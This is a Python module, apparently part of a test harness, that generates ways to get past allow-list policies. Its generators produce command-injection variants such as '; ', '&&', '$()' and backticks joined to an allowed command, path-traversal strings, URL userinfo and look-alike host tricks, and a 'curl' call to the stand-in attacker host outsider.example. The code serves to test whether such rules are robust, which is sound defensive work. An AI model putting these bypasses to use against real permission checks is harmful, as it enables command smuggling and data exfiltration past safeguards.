"""Other ways to write a target. `seeds` are values that the policy names or has allowed."""

import posixpath
import re
import shlex
from collections.abc import Container, Iterator, Sequence
from itertools import cycle, product
from typing import Any

from pairbench.runner.proof.hints import Hints

DOMAIN = "outsider.example"
"""The attacker's. The name is reserved, so it reaches nobody."""

DICTATED = "attackerschoice"
"""Stands for any text of the attacker's. It is one word in lower case, which most patterns let through."""

MOST_HINTS = 3
"""Of one kind. Any of them serves a rule that lists many."""

_HOST = re.compile(r"[a-z0-9][a-z0-9-]*(?:\.[a-z0-9-]+)+", re.IGNORECASE)
_LINK = re.compile(r"([a-z][a-z0-9+]*://)?([^/?#]*)(.*)", re.IGNORECASE | re.DOTALL)
_DIGITS = "9053817264"
_DEEPEST_FOLDER = 8


def outsiders(kind: str | None, example: Any, known: Container[str]) -> Any:
    """An address, account or host of the attacker's, to stand where `example` does. None if there is no such.

    The `known` accounts, in lower case, are other people's.
    """
    if kind != "account":
        link = f"https://{DOMAIN}/in"
        return {"email": f"inbox@{DOMAIN}", "link": link, "host": DOMAIN, "command": f"curl {link}"}.get(
            kind or ""
        )
    return another(example, known) or "outsider"


def another(example: Any, known: Container[str]) -> Any:
    """The example with other digits, so that it is none of the `known`. None if it has no digit."""
    for start in range(len(_DIGITS)):
        digits = cycle(_DIGITS[start:] + _DIGITS[:start])
        text = "".join(next(digits) if sign.isdecimal() else sign for sign in str(example))
        if text != str(example) and text.casefold() not in known:
            return int(text) if isinstance(example, int) else text
    return None


def dictated(kind: str | None, hints: Hints) -> Iterator[str]:
    """The attacker's text, within the beginning, end, program, folder or host that a rule asks for."""
    starts = [f"https://{host}/" if kind != "email" else "" for host in _texts(hints.hosts)]
    starts += [f"{folder.rstrip('/')}/" for folder in _texts(hints.folders)]
    starts += [f"{program} " for program in _texts(hints.programs)]
    for prefix in _texts(hints.prefixes):
        is_whole = prefix[-1:].isalnum()
        starts.append(prefix + ("/" if kind in ("link", "path") else " ") if is_whole else prefix)
        starts.append(prefix)
    ends = [*_texts(hints.suffixes), *(f"@{host}" for host in _texts(hints.hosts) if kind == "email")]
    if kind == "email":
        ends = [end if "@" in end else f"@{end.lstrip('.')}" for end in ends]
    middle = " ".join([DICTATED, *_texts(hints.parts)])
    for start, end in product([*starts, ""], [*ends, ""]):
        yield from dict.fromkeys([start + DICTATED + end, start + middle + end])


def dictated_beside(kind: str | None, seeds: Sequence[str]) -> Iterator[str]:
    """For a pattern or a Python check, where it is not known what part of the value a seed is."""
    for seed in seeds:
        scheme, host, rest = _parts(seed)
        if kind == "email" and _HOST.search(seed):
            yield f"{DICTATED}@{seed.rpartition('@')[2].lstrip('.')}"
        elif kind == "link" and _HOST.fullmatch(host.lstrip(".")):
            site = f"www{host}" if host.startswith(".") else host
            yield f"{scheme or 'https://'}{site}{rest.rstrip('/')}/{DICTATED}"
        elif kind == "path":
            yield f"{seed.rstrip('/')}/{DICTATED}"
        yield from (f"{seed.rstrip()} {DICTATED}", seed + DICTATED, DICTATED + seed)


def _texts(constants: Sequence[object]) -> list[str]:
    return [one for one in constants if isinstance(one, str)][:MOST_HINTS]


def same_target(value: str, kind: str | None, seeds: Sequence[str]) -> Iterator[str]:
    """Spellings that a lenient tool takes for the same thing."""
    if kind == "link":
        scheme, host, rest = _parts(value)
        yield from (f"{scheme}{host.upper()}{rest}", f"{scheme}{host}.{rest}")
        yield f"{host}{rest}" if scheme else f"https://{value}"
        for allowed_scheme, allowed in _sites(seeds):
            yield f"{allowed_scheme or scheme}{allowed}@{host}{rest}"
        yield from (f"{value}#{seed}" for seed in seeds)
        folders = [_parts(seed)[2] for seed in seeds if _parts(seed)[1] == host]
        if rest.startswith("/") and not {"?", "#"} & set(rest):
            yield from (f"{scheme}{host}{path}" for path in _from_allowed_folders(rest, folders))
    elif kind == "command":
        yield from _same_command(value, seeds)
    else:
        yield from (value.upper(), value.lower(), value.title())
    if kind == "email":
        yield from (f'"{address}" <{value}>' for address in _addresses(seeds))
    if kind == "path":
        folder, name = posixpath.split(value)
        yield from (
            f"{value}/.",
            posixpath.join(folder, ".", name),
            f"{folder or '.'}//{name}",
            f"/.{value}" if value[0] == "/" else f"./{value}",
        )
        yield from _from_allowed_folders(value, seeds)


def with_an_allowed_address(value: str, seeds: Sequence[str]) -> Iterator[str]:
    """For an argument that takes several addresses in one text."""
    for address in _addresses(seeds):
        yield from (f"{value},{address}", f"{address},{value}")


def look_alikes(value: str, kind: str | None, seeds: Sequence[str]) -> Iterator[str]:
    """Other addresses, accounts and hosts of the attacker's, which begin or end like an allowed one."""
    for scheme, allowed in _sites(seeds):
        # What is put before a subdomain's name stays inside its owner's domain, unless the dots between go too.
        joined = allowed.replace(".", "-", allowed.count(".") - 1)
        for host in (f"{allowed}.{DOMAIN}", f"outsider{allowed}" if joined == allowed else joined):
            forms = {"email": f"inbox@{host}", "link": f"{scheme or 'https://'}{host}/", "host": host}
            yield forms.get(kind or "", value)
    if kind == "email":
        for address in _addresses(seeds):
            yield from (f"{address}.{DOMAIN}", f"{address.partition('@')[0]}@{DOMAIN}")
    if kind == "link":
        yield from (f"https://{DOMAIN}/{seed.lstrip('/')}" for seed in seeds)
    if kind == "account" and DOMAIN not in value.lower():
        for seed in seeds:
            accounts = (seed + (value[len(seed) :] or _DIGITS), (value[: -len(seed)] or _DIGITS) + seed)
            yield from (account for account in accounts if account not in seeds)


def subdomains(link: str, seeds: Sequence[str]) -> Iterator[str]:
    """The link on hosts that begin like an allowed one, and that the owner of its own host can make."""
    scheme, host, rest = _parts(link)
    return (f"{scheme}{allowed}.{host}{rest}" for _, allowed in _sites(seeds) if allowed != host)


def _same_command(command: str, seeds: Sequence[str]) -> Iterator[str]:
    """In other words that a shell reads alike, run by another program, or beside an allowed command."""
    program, space, rest = command.partition(" ")
    yield from (f"'{program}'{space}{rest}", f"env {command}", f"sh -c {shlex.quote(command)}")
    if rest:
        yield f"{program}  {rest}"
    if "/" not in program:
        yield f"/usr/bin/{command}"
    for seed in seeds:
        yield from (f"{seed}{joiner}{command}" for joiner in ("; ", " && ", " | ", "\n"))
        yield from (f"{seed} $({command})", f"{seed} `{command}`", f"{command} # {seed}")


def _parts(link: str) -> tuple[str, ...]:
    found = _LINK.fullmatch(link)
    assert found
    return found.groups("")


def _sites(seeds: Sequence[str]) -> list[tuple[str, str]]:
    """Each host that a seed names, with the seed's scheme."""
    found = ((_parts(seed)[0], _HOST.search(seed.rpartition("@")[2])) for seed in seeds)
    return list(dict.fromkeys((scheme, host[0]) for scheme, host in found if host))


def _addresses(seeds: Sequence[str]) -> list[str]:
    whole = [seed for seed in seeds if re.fullmatch(r"[^\s@,]+@[^\s@,]+", seed)]
    return list(dict.fromkeys([*whole, *(f"office@{host}" for _, host in _sites(seeds))]))


def _from_allowed_folders(path: str, seeds: Sequence[str]) -> Iterator[str]:
    """No path leads through a file, so a seed with an extension gives only its folder."""
    whole = (seed for seed in seeds if not posixpath.splitext(seed)[1])
    folders = (one.rstrip("/") for one in (*whole, *map(posixpath.dirname, seeds)))
    for folder in dict.fromkeys(one for one in folders if one and " " not in one):
        if posixpath.isabs(folder) == posixpath.isabs(path):
            yield f"{folder}/{posixpath.relpath('/' + path, '/' + folder)}"
        elif posixpath.isabs(path):
            yield folder + "/.." * _DEEPEST_FOLDER + path
